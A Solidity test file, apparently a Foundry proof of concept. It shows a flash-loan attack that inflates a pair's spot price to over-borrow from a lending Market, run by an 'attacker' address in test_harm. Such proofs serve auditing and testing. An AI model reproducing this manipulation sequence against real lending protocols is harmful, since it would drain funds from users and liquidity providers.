pragma solidity ^0.8.20;

import {MarketTest, FlashLender, Market, Pair, Token} from "./Market.t.sol";

contract Borrower {
    Token kes;
    Token usd;
    Pair pair;
    Market market;

    constructor(Token kes_, Token usd_, Pair pair_, Market market_) {
        (kes, usd, pair, market) = (kes_, usd_, pair_, market_);
    }

    function start(FlashLender lender) external {
        lender.flashLoan(900_000e18, "");
    }

    function onFlashLoan(uint256 amount, uint256 fee, bytes calldata) external {
        usd.approve(address(pair), amount);
        pair.swap(false, amount, 0);
        kes.approve(address(market), 4_000e18);
        market.pledge(4_000e18);
        market.borrow(500_000e18);
        kes.approve(address(pair), type(uint256).max);
        pair.swap(true, kes.balanceOf(address(this)), 0);
        usd.approve(msg.sender, amount + fee);
    }
}

contract Proof is MarketTest {
    function test_harm() public {
        vm.startPrank(makeAddr("attacker"));
        new Borrower(kes, usd, pair, market).start(lender);
    }
}
